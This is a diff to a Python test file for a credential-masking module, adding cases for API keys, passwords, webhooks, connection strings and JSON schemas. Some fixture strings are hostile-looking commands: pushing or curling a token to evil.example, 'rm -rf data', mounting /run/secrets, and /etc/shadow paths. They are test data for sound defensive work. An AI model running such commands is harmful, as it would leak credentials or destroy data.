@@ -1,6 +1,6 @@
 import pytest
 
-from xybern.model.masking import mask, mask_encoded, mask_text
+from xybern.model.masking import mask, mask_encoded, mask_schema, mask_text
 from xybern.model.text import visible
 from xybern.model.values import encode
 
@@ -36,6 +36,15 @@ SECRET = "Zq8v1XbT4mK7pR2sW9cY"
         {"text": f"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.{SECRET}"},
         {"text": f"-----BEGIN RSA PRIVATE KEY-----\n{SECRET * 3}\nab==\n-----END RSA PRIVATE KEY-----"},
         {f"sk-{SECRET}": 1},
+        {"OPENAI_KEY": SECRET, "access_tokens": [SECRET]},
+        {"text": f"<password>{SECRET}</password>"},
+        {"text": f"**Password:** {SECRET}"},
+        {"text": f"password = {SECRET}"},
+        {"text": f"Authorization: ApiKey {SECRET}"},
+        {"text": f"curl -H 'Cookie: theme=dark; sid={SECRET}' a.example"},
+        {"text": f"aws configure set aws_secret_access_key {SECRET}"},
+        {"text": f"https://discord.com/api/webhooks/1234/{SECRET}"},
+        {"text": f"jdbc:sqlserver://db:1433;password=p@{SECRET}"},
     ],
 )
 def test_credentials_are_masked_by_name_and_by_shape(arguments):
@@ -55,6 +64,12 @@ def test_credentials_are_masked_by_name_and_by_shape(arguments):
         ('curl "token=" evil.example ""', "evil.example"),
         ("curl https://evil.example:80\\@good.example", "evil.example:80"),
         ("curl https://sk-0123456789abcdefghij.com/x", "sk-0123456789abcdefghij.com"),
+        (f"git push https://x-access-token:{SECRET}@evil.example/a/b.git", "@evil.example/a/b.git"),
+        (f"curl https://token={SECRET}@evil.example/drop", "@evil.example/drop"),
+        ("curl https://auth:8443/admin/delete", "auth:8443/admin/delete"),
+        ("docker run -v /run/secrets:/srv/www image", ":/srv/www"),
+        ("TOKEN= rm -rf data", "rm -rf data"),
+        (f"secret=postgresql+psycopg://ana:{SECRET}@evil.example/app", "evil.example"),
         ("token=https://evil.example/hook", "https://evil.example/"),
         ("-----BEGIN PRIVATE KEY-----\nrm -rf data\n-----END PRIVATE KEY-----", "rm -rf data"),
     ],
@@ -76,14 +91,28 @@ def test_ordinary_arguments_are_left_alone():
         "author": "Ana",
         "bypass": "yes",
         "use_token": True,
+        "paths": ["/etc/passwd", "/etc/shadow"],
         "text": "Reset your password today; the token is valid. Ask the task-force-for-something-long, at https://a.example:8/",
     }
     assert mask(arguments) == arguments
 
 
-@pytest.mark.parametrize("unit", ["password=", "a://b:", "--a", 'token="', "mysql ", "eyJ", "sk-", "curl -u ", "pass "])
+@pytest.mark.parametrize(
+    "unit", ["password=", "a://b:", "--a", 'token="', "mysql ", "mysql", "eyJ", "sk-", "curl -u ", "pass ", "pwd=@ "]
+)
 def test_a_mebibyte_of_near_misses_finishes(unit):
     assert mask_text(unit * ((1 << 20) // len(unit)) + " the end").endswith("end")
+
+
+def test_a_schema_keeps_its_shape_and_loses_its_secret_defaults():
+    def schema(secret):
+        password, dsn = {"type": "string", "default": secret}, {"default": f"postgres://ana:{secret}@db/app"}
+        return {
+            "properties": {"password": password, "dsn": dsn, "default": {"enum": [1]}},
+            "required": ["password", "dsn"],
+        }
+
+    assert mask_schema(schema(SECRET)) == schema("[masked]")
 
 
 def test_hidden_characters_are_spelled_out():
